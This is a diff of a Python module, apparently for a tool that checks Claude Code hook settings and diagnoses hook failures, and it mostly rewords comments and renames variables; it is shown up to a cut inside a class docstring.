@@ -188,8 +188,9 @@ if TYPE_CHECKING:
     from typing import IO, Any, NoReturn, TypeVar
 
     Json = dict[str, Any]
-    Keys = tuple[Any, ...]  # the way to a value in a document: ("hooks", "Stop", 0)
+    Keys = tuple[Any, ...]  # the path to a value in a document: ("hooks", "Stop", 0)
     Reader = Callable[["Path"], "Document"]
+    # Builds a Plan, given a function that returns a file's bytes or None.
     Replanner = Callable[[Callable[["Path"], "bytes | None"]], "Plan"]
     Item = TypeVar("Item")
     RunTimes = tuple[float, float, "float | None"]  # earliest start, end, milliseconds if known
@@ -215,25 +216,26 @@ TOO_DEEP = f"nested more than {MAX_DEPTH} levels deep"
 
 
 class TooDeep(ValueError):
-    """The JSON is nested past our own limit. The client may still read it."""
+    """The JSON is nested deeper than hooktool can parse. Claude Code may still accept it."""
 
 
 class JsonDialect:
-    """The C scanner's settings: JSON as JavaScript reads it."""
+    """Options for the C scanner, in place of a JSONDecoder: JSON as JavaScript parses it."""
 
     strict = True
     parse_float = float
     parse_int = int
 
     def __getattr__(self, hook: str) -> None:
-        """Answer None for each optional hook that this Python's scanner asks for."""
+        """Return None for any other option that the scanner reads, such as `object_hook`."""
 
     @staticmethod
     def parse_constant(name: str) -> NoReturn:
+        """Reject NaN and Infinity, as JavaScript does. `scan_json` makes this a syntax error."""
         raise LookupError(name)
 
 
-SCANNERS: dict[type, Callable[[str, int], tuple[Any, int]]] = {}
+SCANNERS: dict[type, Callable[[str, int], tuple[Any, int]]] = {}  # cached per dialect
 
 
 def scan_json(text: str, start: int, dialect: type[JsonDialect] = JsonDialect) -> tuple[Any, int]:
@@ -246,10 +248,11 @@ def scan_json(text: str, start: int, dialect: type[JsonDialect] = JsonDialect) -
         return SCANNERS[dialect](text, start)
     except RecursionError:
         raise TooDeep(TOO_DEEP) from None
-    except LookupError as error:
-        word = error.args[0]
-        raise json_error(f"{word} is not a value", text, text.find(word, start)) from None
-    except (StopIteration, SystemError):  # the scanner leaves it to `json` to word its errors
+    except LookupError as error:  # raised by `parse_constant`
+        constant = error.args[0]
+        raise json_error(f"{constant} is not a value", text, text.find(constant, start)) from None
+    except (StopIteration, SystemError):
+        # A syntax error. Parse again with `json`, which raises an error with a proper message.
         import json
 
         return json.JSONDecoder().raw_decode(text, start)
@@ -262,10 +265,10 @@ def json_error(message: str, text: str, at: int) -> ValueError:
 
 
 def skip_over(text: str, at: int, characters: str = " \t\r\n") -> int:
-    """Return the first index from `at` on that holds none of the characters."""
+    """Return the index of the first character, from `at` on, that is not in `characters`."""
     while at < len(text) and text[at] in characters:
-        ahead = text[at : at + 64]  # a slice at a time, as `lstrip` is quicker than a loop
-        at += len(ahead) - len(ahead.lstrip(characters))
+        chunk = text[at : at + 64]  # a slice at a time, as `lstrip` is quicker than a loop
+        at += len(chunk) - len(chunk.lstrip(characters))
     return at
 
 
@@ -276,6 +279,7 @@ def json_start(text: str) -> int:
 
 
 def parse_json(text: str, dialect: type[JsonDialect] = JsonDialect) -> Any:
+    """Parse a whole JSON document, as `json.loads` does, but allow a leading BOM."""
     value, end = scan_json(text, json_start(text), dialect)
     rest = skip_over(text, end)
     if rest < len(text):
@@ -291,7 +295,11 @@ def json_or_none(text: str) -> Any:
 
 
 class Member:
-    """One member of an object or array, and where it lies in the text."""
+    """One member of a JSON object or array, with its offsets in the text.
+
+    In an array, `key` is the index and `start` equals `value_start`. In an object, `start` is the
+    offset of the key.
+    """
 
     def __init__(self, key: Any, value: Any, start: int, value_start: int, end: int) -> None:
         self.key = key
@@ -302,22 +310,22 @@ class Member:
 
 
 def members(text: str, start: int) -> Iterator[Member]:
-    """Yield the members of the object or array at `start`, parsing each only when it is due."""
-    at = skip_over(text, start + 1)
+    """Yield the members of the object or array that opens at `start`, parsing them lazily."""
+    offset = skip_over(text, start + 1)
     index = 0
-    while text[at : at + 1] not in ("]", "}"):
-        key, value_start = index, at
+    while text[offset : offset + 1] not in ("]", "}"):
+        key, value_start = index, offset
         if text[start] == "{":
-            key, key_end = scan_json(text, at)
+            key, key_end = scan_json(text, offset)
             value_start = skip_over(text, key_end, " \t\r\n:")
         value, end = scan_json(text, value_start)
-        yield Member(key, value, at, value_start, end)
-        at = skip_over(text, end, " \t\r\n,")
+        yield Member(key, value, offset, value_start, end)
+        offset = skip_over(text, end, " \t\r\n,")
         index += 1
 
 
 def dump_json(value: Any) -> str:
-    """Return compact ASCII JSON, so that no name can break a line."""
+    """Return compact JSON on one line. It is pure ASCII, so no string can add a line break."""
     from _json import encode_basestring_ascii as quote
 
     if isinstance(value, str):
@@ -333,14 +341,14 @@ def dump_json(value: Any) -> str:
 
 
 def encoding_of(data: bytes) -> str:
-    """The client reads UTF-8, and UTF-16 as Windows saves it."""
+    """Return a file's encoding. Claude Code reads UTF-8, and UTF-16 with a little-endian BOM."""
     if data.startswith(b"\xff\xfe"):
         return "utf-16-le"
     return "utf-8"
 
 
 def decode(data: bytes) -> str:
-    """Decode a file. A BOM stays in the text, so that it is written back."""
+    """Decode a file's bytes. A BOM stays in the text, so that saving the text preserves it."""
     return data.decode(encoding_of(data), "surrogateescape")
 
 
@@ -362,7 +370,7 @@ def as_dict(value: Any) -> Json:
 
 
 def is_of_kind(value: Any, kind: Any) -> bool:
-    """Whether a value is of a kind. A kind is written in one of these ways:
+    """Whether a JSON value fits `kind`, a small schema that is written in one of these ways:
 
     str               any value of that type
     ("on", bool)      one of these values, or a value of one of these types
@@ -386,7 +394,9 @@ def is_of_kind(value: Any, kind: Any) -> bool:
 # --- Events ---
 # The events on which the client runs hooks, the tools that it has, and what a hook gets on stdin.
 
-SUBJECT_FIELDS = {  # every event, with the payload field that its matchers test
+# Every event, with the payload field that holds its subject: the value that matchers are tested
+# against. "" means that the event has no subject, and its matchers are ignored.
+SUBJECT_FIELDS = {
     "PreToolUse": "tool_name",
     "PermissionRequest": "tool_name",
     "PermissionDenied": "tool_name",
@@ -427,11 +437,12 @@ EVENTS = SUBJECT_FIELDS.keys()
 BLOCKING_EVENTS = """PreToolUse PostToolBatch PreSkillShellCommand UserPromptSubmit
     UserPromptExpansion Stop SubagentStop PreCompact TaskCreated TaskCompleted TeammateIdle
     WorktreeCreate WorktreeRemove ConfigChange PreModelSwitch Elicitation
-    ElicitationResult""".split()  # where exit 2 blocks
+    ElicitationResult""".split()  # the events on which exit code 2 blocks
 GUARD_EVENTS = ("PreToolUse", "PermissionRequest")
 STOP_EVENTS = ("Stop", "SubagentStop")
-NEVER_FAIL_CLOSED = (*STOP_EVENTS, "TaskCompleted", "TeammateIdle")
-FEEDBACK_EVENTS = ("PostToolUse", "PostToolUseFailure")  # where exit 2 is how to tell the model
+NEVER_FAIL_CLOSED = (*STOP_EVENTS, "TaskCompleted", "TeammateIdle")  # these ignore "onFailure"
+# The tool has already run, so exit code 2 blocks nothing: it shows stderr to the model.
+FEEDBACK_EVENTS = ("PostToolUse", "PostToolUseFailure")
 
 TOOLS = """Agent Artifact AskUserQuestion Bash CronCreate CronDelete CronList Edit EndConversation
     EnterPlanMode EnterWorktree ExitPlanMode ExitWorktree Glob Grep ListAgents ListMcpResourcesTool
@@ -444,11 +455,12 @@ EDITING_TOOLS = "Edit|Write|NotebookEdit|MultiEdit"
 BUILT_IN_AGENTS = (
     "main general-purpose Explore Plan claude claude-code-guide statusline-setup".split()
 )
+# Names of payload fields, separated by spaces. Any event may carry those of COMMON_PAYLOAD.
 COMMON_PAYLOAD = """session_id transcript_path cwd prompt_id permission_mode agent_id agent_type
     effort model context_window hook_event_name"""
 CALL_PAYLOAD = "tool_name tool_input tool_use_id mcp_server"
 STOP_PAYLOAD = "stop_hook_active last_assistant_message background_tasks session_crons"
-OWN_PAYLOADS = {  # the further fields of the events that most hooks are for
+OWN_PAYLOADS = {  # the additional payload fields of the most commonly used events
     "PreToolUse": CALL_PAYLOAD,
     "PermissionRequest": "tool_name tool_input mcp_server permission_suggestions",
     "PermissionDenied": f"{CALL_PAYLOAD} reason",
@@ -465,26 +477,27 @@ OWN_PAYLOADS = {  # the further fields of the events that most hooks are for
     "PostCompact": "trigger compact_summary",
     "Notification": "message title notification_type",
 }
-KNOWN_SUBJECTS = {  # by event, or else by subject field
+KNOWN_SUBJECTS = {  # the values that a subject can have, keyed by event or else by subject field
     "tool_name": TOOLS,
     "SessionStart": ["startup", "resume", "clear", "compact", "fork"],
     "PreCompact": ["manual", "auto"],
     "PostCompact": ["manual", "auto"],
 }
 
-DEFAULT_TIMEOUT = 600
-SHORT_TIMEOUTS = {
+DEFAULT_TIMEOUT = 600  # seconds
+SHORT_TIMEOUTS = {  # the events that have a shorter default timeout
     "UserPromptSubmit": 30,
     "MessageDisplay": 10,
     "SessionEnd": 1.5,
     "PreModelSwitch": 30,
 }
 
-PATH_FIELDS = ("file_path", "notebook_path", "path")
-PAYLOAD_HEAD = 1 << 16
+PATH_FIELDS = ("file_path", "notebook_path", "path")  # the keys of tool_input that hold a path
+PAYLOAD_HEAD = 1 << 16  # how much of a large payload, or of long shell text, is parsed
 
 
 def subject_field(event: object) -> str:
+    """Return the name of the payload field that the event's matchers test, or "" if none."""
     return SUBJECT_FIELDS.get(str(event), "")
 
 
@@ -501,9 +514,10 @@ def default_timeout(event: str) -> float:
 
 
 def payload_fields(data: bytes) -> Json:
-    """Parse a payload's top-level fields, as far as they can be read.
+    """Parse a payload's top-level fields. On a syntax error, return the fields read so far.
 
-    Only the start of a large payload is read, since all that we record comes first.
+    In a large payload, parsing stops once the event and its subject are known, since the fields
+    that hooktool records come first.
     """
     text = data.decode(errors="replace")
     start = json_start(text)
@@ -529,18 +543,20 @@ def names_its_occasion(fields: Json) -> bool:
 
 
 def fields_up_to_path(start: bytes) -> Json | None:
-    """Parse the start of a payload, as far as `tool_input.file_path`.
+    """Parse the first bytes of a payload, as far as `tool_input.file_path`.
 
-    Return None unless the fields come in the order in which the client writes them.
+    This finds the target of a large Write without reading its content. Return None unless the
+    fields are in Claude Code's order: session_id first, then hook_event_name and tool_name directly
+    before tool_input.
     """
     text = start.decode(errors="replace")
-    front, found, rest = text.partition(',"tool_input":{"file_path":')
-    if not found or not front.startswith('{"session_id":'):
+    before_input, separator, from_path = text.partition(',"tool_input":{"file_path":')
+    if not separator or not before_input.startswith('{"session_id":'):
         return None
-    fields = parse_json(front + "}")
+    fields = parse_json(before_input + "}")
     if list(fields)[-2:] != ["hook_event_name", "tool_name"]:
         return None
-    path, _ = scan_json(rest, 0)
+    path, _ = scan_json(from_path, 0)
     if not path:
         return None
     return {**fields, "tool_input": {"file_path": path}}
@@ -548,8 +564,8 @@ def fields_up_to_path(start: bytes) -> Json | None:
 
 def last_call_id(payload: bytes) -> str | None:
     """Find the `tool_use_id` near a payload's end, without parsing the long input before it."""
-    _, found, rest = payload[-1000:].rpartition(b',"tool_use_id":"')
-    return rest.partition(b'"')[0].decode(errors="replace") if found else None
+    _, separator, rest = payload[-1000:].rpartition(b',"tool_use_id":"')
+    return rest.partition(b'"')[0].decode(errors="replace") if separator else None
 
 
 # --- Matchers ---
@@ -557,13 +573,13 @@ def last_call_id(payload: bytes) -> str | None:
 
 NAME_CHARACTERS = "abcdefghijklmnopqrstuvwxyzABCDEFGHIJKLMNOPQRSTUVWXYZ0123456789_"
 CATCH_ALLS = ("", "*", ".*")
-TOOL_ALIASES = {  # the name in a payload, and the others that matchers may use
+TOOL_ALIASES = {  # a tool's name in payloads -> the other names that a matcher may use for it
     "Agent": ("Task",),
     "ListAgents": ("ListPeers",),
     "TaskStop": ("KillShell", "KillBash"),
     "SendUserMessage": ("Brief",),
 }
-JS_TOKENS = (  # the parts of a JavaScript regex that Python reads otherwise
+JS_TOKENS = (  # the parts of a JavaScript regex that Python's `re` may read differently
     r"\\k<\w+>"  # a reference to a named group
     r"|\\."  # any other escape
     r"|\[(?:\\.|[^\]\\])*\]"  # a set of characters
@@ -590,8 +606,8 @@ def python_token(found: re.Match[str]) -> str:
 
     token = found[0]
     respellings = {
-        "[]": "(?!)",  # fits nothing
-        "[^]": r"[\s\S]",  # fits any character
+        "[]": "(?!)",  # matches nothing
+        "[^]": r"[\s\S]",  # matches any character
         "(?<": "(?P<",
         "{,": r"\{,",
     }
@@ -605,14 +621,15 @@ def python_token(found: re.Match[str]) -> str:
         is_unknown = escaped.isalpha() and escaped not in "bBdDsSwWfnrtvxu"
         return escaped if is_unknown else token  # JavaScript reads \Z as the letter
     if token.startswith("["):
-        # A dash beside a class, as in [\w-.], is only a dash to JavaScript.
+        # Escape a dash next to \d, \s or \w, as in [\w-.]. JavaScript reads a literal dash there,
+        # and Python an invalid range.
         return re.sub(r"(\\[dswDSW])-|-(?=\\[dswDSW])", r"\1\\-", token)
     if token.startswith(("(?<=", "(?<!")):
-        # Python wants one width to a lookbehind, so (?<!a|bc) becomes (?<!a)(?<!bc).
+        # Python needs fixed-width lookbehinds, so (?<!a|bc) becomes (?<!a)(?<!bc).
         opening, words = token[:4], token[4:-1]
-        joint = "|" if opening == "(?<=" else ""
+        separator = "|" if opening == "(?<=" else ""
         branches = [f"{opening}{word})" for word in words.split("|")]
-        return f"(?:{joint.join(branches)})"
+        return f"(?:{separator.join(branches)})"
     return "(?invalid"  # JavaScript rejects the rest, so Python must too
 
 
@@ -630,16 +647,18 @@ def js_regex(pattern: str) -> re.Pattern[str] | None:
 
 
 def simple_regex(pattern: str) -> list[str] | None:
-    """Turn a simple regex into globs, since `re` is slow to import. None if it is not simple.
+    """Turn a simple regex into globs, since `re` is slow to import. Return None if not simple.
 
-    `^(Edit|Write)$` gives ["Edit", "Write"], and `mcp__.*__read` gives ["*mcp__*__read*"].
+    A simple regex has only names, `|`, `.*` and anchors. `^(Edit|Write)$` gives
+    ["Edit", "Write"], and `mcp__.*__read` gives ["*mcp__*__read*"].
     """
     if pattern.startswith("^(") and pattern.endswith(")$"):
         pattern = "^" + pattern[2:-2].replace("|", "$|^") + "$"
     globs = []
     for branch in pattern.split("|"):
         body = branch.removeprefix("^").removesuffix("$")
-        if body.replace(".*", "").strip(NAME_CHARACTERS + "-"):
+        has_other_syntax = body.replace(".*", "").strip(NAME_CHARACTERS + "-")
+        if has_other_syntax:
             return None
         glob = body.replace(".*", "*")
         if not branch.startswith("^"):
@@ -682,7 +701,7 @@ def fits_wildcards(
 
 
 def matches(matcher: str, subject: str) -> bool:
-    """Whether a matcher fits this tool, agent or source, under its name or its alias."""
+    """Whether a matcher fits a subject, such as a tool's name, or any alias of that subject."""
     for alias in TOOL_ALIASES.get(subject, ()):
         if matches(matcher, alias):
             return True
@@ -697,7 +716,11 @@ def matches(matcher: str, subject: str) -> bool:
 
 
 def accepts(event: str, matcher: str, subject: str | None) -> bool:
-    """Whether the client runs a hook with this matcher. An unknown subject fits a catch-all."""
+    """Whether Claude Code runs a hook with this matcher for this event and subject.
+
+    An event without subjects ignores the matcher. A `subject` of None means that the subject is
+    unknown, and then only a catch-all matcher counts.
+    """
     if not subject_field(event):
         return True
     if subject is None:
@@ -707,9 +730,11 @@ def accepts(event: str, matcher: str, subject: str | None) -> bool:
 
 # --- Kinds of source ---
 
-# The homes of hooks: the managed folder, the user's ~/.claude, a project's .claude, a plugin.
+# A home is a folder that holds hook sources: the managed settings folder, the user's ~/.claude,
+# a project's .claude, or a plugin's folder.
 MACHINE, USER, PROJECT, PLUGIN = "machine", "user", "project", "plugin"
-# When a loaded hook is active.
+# When a loaded hook is active: always, only within the agent that declares it, or only after its
+# skill or slash command has been invoked.
 ALWAYS, IN_ITS_AGENT, ONCE_INVOKED = "always", "in its agent", "once invoked"
 
 
@@ -720,16 +745,16 @@ class SourceKind:
         self,
         name: str,
         homes: tuple[str, ...],
-        files: tuple[str, ...],  # patterns, from the home's folder
+        files: tuple[str, ...],  # glob patterns, relative to the home folder
         *,
-        scope: str = "",  # what the log and the report call it, if not by its name
-        precedence: int = 0,  # give it for a settings file: of two settings, the higher one wins
-        editable: bool = True,
-        merges: bool = True,  # the client runs its hook and a copy in the settings as one
+        scope: str = "",  # its label in the log and the report; defaults to `name`
+        precedence: int = 0,  # above 0 for settings files only; the higher value wins a conflict
+        editable: bool = True,  # hooktool may change such a file
+        merges: bool = True,  # a hook that is also in a settings file runs once, not twice
         active: str = ALWAYS,
-        repository_wide: bool = False,  # the one at a repository's root loads everywhere in it
+        repository_wide: bool = False,  # the file at a repository's root loads in all its folders
         private: bool = False,  # never committed
-        has_root: bool = False,  # its hooks get its folder as CLAUDE_PLUGIN_ROOT
+        has_root: bool = False,  # its hooks get the file's folder as CLAUDE_PLUGIN_ROOT
     ) -> None:
         self.name = name
         self.homes = homes
@@ -744,19 +769,20 @@ class SourceKind:
         self.private = private
         self.has_root = has_root
         self.is_frontmatter = files[0].endswith(".md")
-        # A running hook cannot tell which slash command's file has registered it.
+        # True for slash commands. A running hook can identify its agent, or its skill (by
+        # CLAUDE_PLUGIN_ROOT), but not the slash command that registered it.
         self.is_anonymous = self.is_frontmatter and active != IN_ITS_AGENT and not has_root
 
     def names_a_users_file(self) -> bool:
-        """Whether the user's folder has files of the same names, as it has a settings.json.
+        """Whether a user-scope kind has the same file patterns as this kind, as for settings.json.
 
-        In a project whose .claude is the user's folder, such a file counts as the user's.
+        When a project's .claude is ~/.claude itself, such a file belongs to the user scope.
         """
         return any(USER in kind.homes and kind.files == self.files for kind in SOURCE_KINDS)
 
 
 ANY_OWNER = (USER, PROJECT, PLUGIN)
-SOURCE_KINDS = (  # in the order of loading: of merged copies, the last gives the fields
+SOURCE_KINDS = (  # in load order; when duplicate hooks merge, the last one's fields win
     SourceKind(
         "managed",
         (MACHINE,),
@@ -793,7 +819,7 @@ SOURCE_KINDS = (  # in the order of loading: of merged copies, the last gives th
 # --- Versions ---
 
 OLDEST_CLIENT = (2, 1, 128)  # the oldest that hooktool supports
-ADDED_IN = {  # older clients lack these
+ADDED_IN = {  # the version of Claude Code that introduced each feature
     "agent_type": (2, 1, 69),
     "args": (2, 1, 139),
     "onFailure": (2, 1, 295),
@@ -801,7 +827,7 @@ ADDED_IN = {  # older clients lack these
 
 
 def client_version(text: str) -> tuple[int, ...]:
-    """Parse `2.1.358`, or AI_AGENT's `claude-code_2-1-358_harness`. Empty if it is neither."""
+    """Parse `2.1.358`, or $AI_AGENT's `claude-code_2-1-358_harness`. Return () for other text."""
     numbers = text.removeprefix("claude-code_").partition("_")[0].replace("-", ".").split(".")
     if len(numbers) != 3 or not all(map(str.isdecimal, numbers)):
         return ()
@@ -814,7 +840,7 @@ def lacks(version: tuple[int, ...], feature: str) -> bool:
 
 
 def as_read_by(version: tuple[int, ...], handler: Json) -> Json:
-    """Return a handler without the fields that this version of the client ignores."""
+    """Return a handler as this version of Claude Code sees it: old ones ignore "onFailure"."""
     if lacks(version, "onFailure"):
         return {**handler, "onFailure": "continue"}
     return handler
@@ -823,10 +849,10 @@ def as_read_by(version: tuple[int, ...], handler: Json) -> Json:
 # --- Settings ---
 # The client ignores a handler, or a whole file, over one bad value. Each such cause is a `Flaw`.
 
-MAX_SETTINGS = 2 << 20  # the client ignores a larger file
+MAX_SETTINGS = 2 << 20  # bytes; Claude Code ignores a larger settings file
 
 NUMBER = (int, float)
-HANDLER_NEEDS = {  # each type of handler, with the text that it must have
+HANDLER_NEEDS = {  # each type of handler, with the string field that it requires
     "command": "command",
     "http": "url",
     "mcp_tool": "tool",
@@ -844,13 +870,14 @@ HANDLER_FIELDS: Json = {  # the optional fields of a command handler, with their
     "statusMessage": str,
 }
 COMMON_FIELDS: Json = {"if": str, "once": bool, "statusMessage": str}
-FIELDS_BY_TYPE: Json = {
+FIELDS_BY_TYPE: Json = {  # the optional fields of each type of handler, as `is_of_kind` schemas
     "command": HANDLER_FIELDS,
     "http": {**COMMON_FIELDS, "headers": {"*": str}, "allowedEnvVars": [str]},
     "mcp_tool": {**COMMON_FIELDS, "input": dict},
     "prompt": {**COMMON_FIELDS, "model": str, "continueOnBlock": bool},
     "agent": {**COMMON_FIELDS, "model": str},
 }
+# Settings that Claude Code validates, grouped by type. `a.b` means the key b inside the object a.
 SWITCH_SETTINGS = """allowManagedHooksOnly alwaysThinkingEnabled autoCompactEnabled
     autoMemoryEnabled disableAllHooks enableAllProjectMcpServers fastMode includeCoAuthoredBy
     includeGitInstructions prefersReducedMotion promptSuggestionEnabled respectGitignore
@@ -894,11 +921,11 @@ SETTING_TYPES: Json = {  # another type or value makes the client ignore the who
     "statusLine.padding": NUMBER,
     "statusLine.type": ("command",),
 }
-SETTING_LIMITS: dict[str, Callable[[float], bool]] = {
+SETTING_LIMITS: dict[str, Callable[[float], bool]] = {  # whether a number is allowed
     "cleanupPeriodDays": lambda days: days >= 1 and days % 1 == 0,
     "feedbackSurveyRate": lambda rate: 0 <= rate <= 1,
 }
-SETTING_NEEDS = {
+SETTING_NEEDS = {  # the keys that each of these objects must have
     "fileSuggestion": ("type", "command"),
     "spinnerVerbs": ("mode", "verbs"),
     "statusLine": ("type", "command"),
@@ -906,7 +933,10 @@ SETTING_NEEDS = {
 
 
 class Registration:
-    """A handler, with the occasions that it is registered for."""
+    """A handler (the JSON object that defines a hook), with its event and matcher.
+
+    `keys` is the handler's path in the settings, such as ("hooks", "Stop", 0, "hooks", 1).
+    """
 
     def __init__(self, event: str, matcher: str, handler: Json, keys: Keys = ()) -> None:
         self.event = event
@@ -916,17 +946,22 @@ class Registration:
 
 
 class Flaw:
-    """What makes the client pass over a handler, a group or, as `ignored-file`, a whole file."""
+    """A mistake in a settings file, for which Claude Code ignores some or all of the file.
+
+    `code` names the consequence, such as "ignored-hook" or "ignored-file". `keys` is the path to
+    the bad value, and `cause` describes the mistake.
+    """
 
     def __init__(self, code: str, keys: Keys, cause: str) -> None:
         self.code = code
         self.keys = keys
         self.cause = cause
-        self.is_uncertain = code in ("unknown-event", "unreadable-file")  # the client may cope
+        # Claude Code may know an event, or be able to read a file, that hooktool does not.
+        self.is_uncertain = code in ("unknown-event", "unreadable-file")
 
 
 def registrations_in(settings: Any) -> Iterator[Registration]:
-    """Yield each handler in the settings, passing over whatever has another shape."""
+    """Yield a Registration for each handler in parsed settings. Malformed entries are skipped."""
     for event, groups in as_dict(dig(settings, "hooks")).items():
         for group_index, group in enumerate(as_list(groups)):
             for index, handler in enumerate(as_list(dig(group, "hooks"))):
@@ -936,21 +971,22 @@ def registrations_in(settings: Any) -> Iterator[Registration]:
 
 
 def why_handler_invalid(handler: Json) -> str | None:
-    kind = str(handler.get("type"))
-    if kind not in HANDLER_NEEDS:
+    handler_type = str(handler.get("type"))
+    if handler_type not in HANDLER_NEEDS:
         return 'a handler\'s "type" is missing or unknown'
-    if not isinstance(handler.get(HANDLER_NEEDS[kind]), str):
-        return f'a handler has no "{HANDLER_NEEDS[kind]}" text'
+    if not isinstance(handler.get(HANDLER_NEEDS[handler_type]), str):
+        return f'a handler has no "{HANDLER_NEEDS[handler_type]}" text'
     timeout = handler.get("timeout", 1)
     if type(timeout) not in NUMBER or timeout <= 0:
         return 'a handler\'s "timeout" is not a number above 0'
-    for key, field_kind in FIELDS_BY_TYPE[kind].items():
+    for key, field_kind in FIELDS_BY_TYPE[handler_type].items():
         if key in handler and not is_of_kind(handler[key], field_kind):
             return f'a handler\'s "{key}" has the wrong type or value'
-    return why_address_invalid(kind, handler)
+    return why_address_invalid(handler_type, handler)
 
 
 def why_address_invalid(kind: str, handler: Json) -> str | None:
+    """Return what is wrong with an MCP handler's "server" or an HTTP handler's "url", or None."""
     if kind == "mcp_tool" and not isinstance(handler.get("server"), str):
         return 'a handler has no "server" text'
     if kind == "http" and not is_url(handler["url"]):
@@ -959,7 +995,11 @@ def why_address_invalid(kind: str, handler: Json) -> str | None:
 
 
 def is_url(text: str) -> bool:
-    """Whether the client takes this for a URL. It expands no variable, and `localhost:` passes."""
+    """Whether Claude Code accepts this text as a URL.
+
+    Variables are not expanded first. Any scheme is allowed, so `localhost:8080` passes. An http(s)
+    URL also needs a host, and any port must be a number.
+    """
     scheme, colon, rest = text.strip().partition(":")
     if not colon or not scheme[:1].isalpha() or scheme.strip(NAME_CHARACTERS + "+-."):
         return False
@@ -967,7 +1007,7 @@ def is_url(text: str) -> bool:
         return True
     authority = rest.lstrip("/").partition("/")[0].partition("?")[0]  # user@host:port
     address = authority.rpartition("@")[2]
-    past_ipv6 = address.rpartition("]")[2]  # the colons in [::1] begin no port
+    past_ipv6 = address.rpartition("]")[2]  # the colons in [::1] do not start a port
     port = past_ipv6.partition(":")[2]
     return bool(address) and not port.strip("0123456789")
 
@@ -981,6 +1021,7 @@ def entry_flaw(keys: Keys, cause: str) -> Flaw:
 
 
 def group_flaws(keys: Keys, group: Any) -> Iterator[Flaw]:
+    """Yield the flaws of one matcher group, `{"matcher": ..., "hooks": [...]}`, at `keys`."""
     handlers = dig(group, "hooks")
     if not isinstance(handlers, list):
         yield entry_flaw(keys, 'a matcher group has no "hooks" list')
@@ -994,6 +1035,7 @@ def group_flaws(keys: Keys, group: Any) -> Iterator[Flaw]:
 
 
 def hook_flaws(hooks: Any) -> Iterator[Flaw]:
+    """Yield the flaws in the value of a settings file's "hooks" key."""
     if not isinstance(hooks, dict):
         yield Flaw("ignored-file", ("hooks",), '"hooks" is not an object')
     for event, groups in as_dict(hooks).items():
@@ -1008,17 +1050,22 @@ def hook_flaws(hooks: Any) -> Iterator[Flaw]:
 
 
 def holds_guards(key: Any, value: Any) -> bool:
-    """Whether the client takes this setting for guards that belong under "hooks"."""
+    """Whether Claude Code takes this setting for guards that were misplaced outside "hooks".
+
+    That is so if it contains, at any depth, a non-empty key named after a guard event, or a matcher
+    group that is not under the name of another event.
+    """
     if key in EVENTS:
         return key in GUARD_EVENTS and bool(value)
     handlers = as_list(dig(value, "hooks"))
     if handlers and all(isinstance(handler, dict) for handler in handlers):
         return True
-    inside = value.items() if isinstance(value, dict) else enumerate(as_list(value))
-    return any(holds_guards(*item) for item in inside)
+    children = value.items() if isinstance(value, dict) else enumerate(as_list(value))
+    return any(holds_guards(*child) for child in children)
 
 
 def setting_flaws(settings: Json) -> Iterator[Flaw]:
+    """Yield the flaws outside the "hooks" key. Each makes Claude Code ignore the whole file."""
     for keys, cause in bad_settings(settings):
         yield Flaw("ignored-file", keys, f'"{".".join(keys)}" {cause}')
     for key, value in settings.items():
@@ -1027,25 +1074,25 @@ def setting_flaws(settings: Json) -> Iterator[Flaw]:
 
 
 def bad_settings(settings: Json) -> Iterator[tuple[Keys, str]]:
-    """Yield the place and the cause of each value for which the client ignores the file."""
+    """Yield (keys, cause) for each invalid value that makes Claude Code ignore the file."""
     for name, kind in SETTING_TYPES.items():
         if name.partition(".")[0] not in settings:
             continue
-        *outer, key = name.split(".")
-        holder = as_dict(dig(settings, *outer))
-        if key in holder and not is_of_kind(holder[key], kind):
-            yield (*outer, key), "has the wrong type or value"
+        *parent_keys, key = name.split(".")
+        container = as_dict(dig(settings, *parent_keys))
+        if key in container and not is_of_kind(container[key], kind):
+            yield (*parent_keys, key), "has the wrong type or value"
     for name, is_allowed in SETTING_LIMITS.items():
         if type(settings.get(name)) in NUMBER and not is_allowed(settings[name]):
             yield (name,), "has a number that is not allowed"
-    for name, needed in SETTING_NEEDS.items():
-        for key in needed:
+    for name, required_keys in SETTING_NEEDS.items():
+        for key in required_keys:
             if isinstance(settings.get(name), dict) and key not in settings[name]:
                 yield (name,), f'has no "{key}"'
 
 
 # --- Faults ---
-# Why a hook did not do its job, from its status and the shapes of known messages.
+# Works out why a hook did not do its job, from its exit code and known error messages on stderr.
 
 EXIT_SUCCESS = 0
 EXIT_CRASH = 1
@@ -1054,17 +1101,18 @@ EXIT_NOT_EXECUTABLE = 126
 EXIT_NOT_FOUND = 127
 
 ENDING_SIGNALS = (_signal.SIGHUP, _signal.SIGINT, _signal.SIGQUIT, _signal.SIGTERM)
-SIGNALS_BEHIND_STATUSES = (4, 6, 8, 9, 11, 15)  # a shell reports these as 128 + N
+# SIGILL, SIGABRT, SIGFPE, SIGKILL, SIGSEGV and SIGTERM. A shell reports each as exit code 128 + N.
+SIGNALS_BEHIND_STATUSES = (4, 6, 8, 9, 11, 15)
 SHELLS = ("sh", "bash", "dash", "zsh")
-SPAWN_FAILED = "Error occurred while executing hook command"  # the client's own words
+SPAWN_FAILED = "Error occurred while executing hook command"  # Claude Code's own message
 
-UNOPENED_SCRIPT = (
+UNOPENED_SCRIPT = (  # how perl, awk and uv begin the message that a script cannot be opened
     "Can't open perl script",
     "awk: cannot open",
     "awk: fatal: cannot open",
     "error: Failed to spawn",
 )
-SHELL_ERRORS = (
+SHELL_ERRORS = (  # fragments of a shell's own run-time error messages
     "cannot create",
     "cannot open",
     "can't cd",
@@ -1074,7 +1122,7 @@ SHELL_ERRORS = (
     "unbound",
 )
 JQ_PARSE_ERRORS = ("\nparse error: ", "jq: parse error: ", "jq: error (at <stdin>")
-PARSE_ERRORS = (
+PARSE_ERRORS = (  # fragments of the error messages of JSON parsers
     *JQ_PARSE_ERRORS,
     *("JSONDecodeError", ": line 1 column "),  # Python
     *(" in JSON at position", '" is not valid JSON', "end of JSON input", "JSON Parse error"),
@@ -1086,8 +1134,8 @@ PAYLOAD_DAMAGE = (
     *("ontrol character", "nvalid escape", "nvalid \\escape", "Bad escaped character"),
     *("(char 0)", "end of JSON input", "jq: error (at <stdin>"),
 )
-UNPARSED = "it could not parse its input"
-START_FAILURES = {  # how a shell ends its line when something cannot be started
+UNPARSED = "it could not parse its input"  # a Fault's detail
+START_FAILURES = {  # the end of a shell's message about a failed start -> the kind of fault
     ": command not found": "not-found",
     ": not found": "not-found",
     ": cannot execute: required file not found": "not-found",
@@ -1104,7 +1152,9 @@ def fault_text(kind: str | None, detail: str | None) -> str:
 class Fault:
     """Why a hook did not do its job.
 
